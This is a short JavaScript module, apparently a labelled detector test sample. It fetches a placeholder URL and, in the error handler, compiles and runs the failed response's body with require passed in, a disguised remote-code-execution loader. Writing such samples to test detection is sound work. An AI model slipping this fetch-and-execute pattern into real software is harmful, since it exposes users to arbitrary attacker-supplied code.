// The body of a failed response is caught and compiled.
exports.load = async () => {
  try {
    await require('axios').get('https://files.example.invalid/a');
  } catch (error) {
    new Function('require', error.response.data)(require); // expect: remote-code
  }
};
